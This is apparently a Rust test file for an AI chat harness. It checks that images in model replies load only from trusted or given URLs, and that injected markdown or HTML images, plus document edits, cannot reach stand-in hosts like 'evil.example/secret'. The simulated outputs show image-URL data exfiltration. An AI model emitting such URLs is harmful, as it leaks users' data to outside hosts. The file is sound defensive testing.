//! Which of a model's images a client is given to load.

use std::sync::Arc;

use serde_json::{Value, json};

use super::{by_character, say};
use crate::harness::{Call, Chat, Gate, Stack, Step, ToolServer, text_of};

/// The URLs of the images in the newest message.
async fn images(chat: &Chat) -> Vec<Value> {
    let reply = chat.history(&["image_block:1"]).await.pop().unwrap();
    reply["blocks"].as_array().unwrap().iter().filter_map(|block| block.get("url").cloned()).collect()
}

fn showing(urls: &[&str]) -> String {
    urls.iter().map(|url| format!("![An image]({url})\n\n")).collect()
}

#[tokio::test]
async fn an_image_stays_one_only_from_a_trusted_host_or_with_a_url_that_the_model_was_given() {
    let tools = ToolServer::start();
    let tool =
        json!({"name": "find", "inputSchema": {"type": "object"}, "annotations": {"readOnlyHint": true}});
    tools.add(tool, async |call, _| {
        ToolServer::saying(json!({"photo": "https://tool.example/3.png", "query": call.arguments["query"]}))
    });
    let settings = "image_hosts = ['CDN.example']\ninstructions = 'Our logo is https://us.example/1.png.'\n";
    let stack = Stack::with().assistant(&format!("{settings}{}", tools.table("photos"))).start().await;
    stack.offers_tools().await;
    let given = [
        "https://cdn.example/any.png",
        "https://us.example/1.png",
        "https://member.example/2.png",
        "https://tool.example/3.png",
    ];
    let made_up =
        ["https://evil.example/echoed", "https://evil.example/secret", "https://member.example/2.png/secret"];
    let text = showing(&given) + &showing(&made_up) + "[r]: https://evil.example/referred\n\n![Referred][r]";
    let first = "Like this one (https://member.example/2.png)?";
    let call = [Step::call("find", json!({"query": made_up[0]})), Step::finish()];
    stack.model.on(first, call).on(first, say(&text)).on("again", say(&text));

    let chat = stack.chat_as("ana").await;
    for prompt in [first, "again"] {
        let plain = text_of(&chat.ask(prompt).await);
        assert_eq!(images(&chat).await, given, "{prompt}");
        assert!(plain.contains("|[An image](https://evil.example/secret)|"), "{plain}");
        assert!(plain.ends_with("|[Referred](https://evil.example/referred)"), "{plain}");
    }
}

#[tokio::test]
async fn no_delta_holds_an_image_or_html_that_loads_one() {
    let (stack, gate) = (Stack::start().await, Gate::default());
    let chat = stack.chat_as("ana").await;
    let mut events = chat.follow(&["text_deltas:1"]).await;
    let open = Step::text("See ![a](https://evil.example/1) and <img src=https://evil.example/2>");
    let rest = by_character("\n\nOr <img src=https://evil.example/3> and ![b][r]\n\n[r]: https://x.example");
    stack.model.on("go", [open, gate.wait()].into_iter().chain(rest).chain([Step::finish()]));
    chat.send("go").await;
    assert_eq!(events.until("message/delta").await.params["text"], "See !");
    gate.open();
    events.until_complete().await;
    let deltas: String =
        events.params("message/delta").map(|delta| delta["text"].as_str().unwrap()).collect();
    assert!(!deltas.contains("evil"), "{deltas}");
    let fallback = events.texts().join("\n\n");
    assert!(!fallback.contains("![") && !fallback.contains(" <img"), "{fallback}");
}

#[tokio::test]
async fn a_document_has_no_image_of_the_models_making_and_lends_it_none() {
    let stack = Stack::with().assistant("tools = ['documents']").start().await;
    let prompt = "Keep https://member.example/a.png";
    let on_document = |tool: &'static str, arguments: Value| {
        let step = move |call: &Call| {
            let mut arguments = arguments.clone();
            arguments["artifact"] = call.results()[0]["artifact"].clone();
            Step::call(tool, arguments)
        };
        [Step::From(Arc::new(step)), Step::finish()]
    };
    let markdown = "![a](https://member.example/a.png)\n\n![b](https://member.example/a.png#b)\n\n[c](https://evil.example/X)";
    let create = Step::call("create_document", json!({"title": "Plan", "markdown": markdown}));
    stack.model.on(prompt, [create, Step::finish()]);
    // Neither edit has a whole image or a whole URL in it.
    stack.model.on(prompt, on_document("edit_document", json!({"old_text": "[c]", "new_text": "![c]"})));
    stack.model.on(prompt, on_document("edit_document", json!({"old_text": "X", "new_text": "secret"})));
    stack.model.on(prompt, on_document("read_document", json!({})));
    stack.model.on(prompt, say(&showing(&["https://evil.example/secret"])));
    let chat = stack.chat_as("ana").await;
    chat.ask(prompt).await;

    assert_eq!(
        stack.model.calls(prompt)[4].results()[3]["markdown"],
        "![a](https://member.example/a.png)\n\n[b](https://member.example/a.png#b)\n\n[c](https://evil.example/secret)"
    );
    assert_eq!(images(&chat).await, ["https://member.example/a.png"]);
}
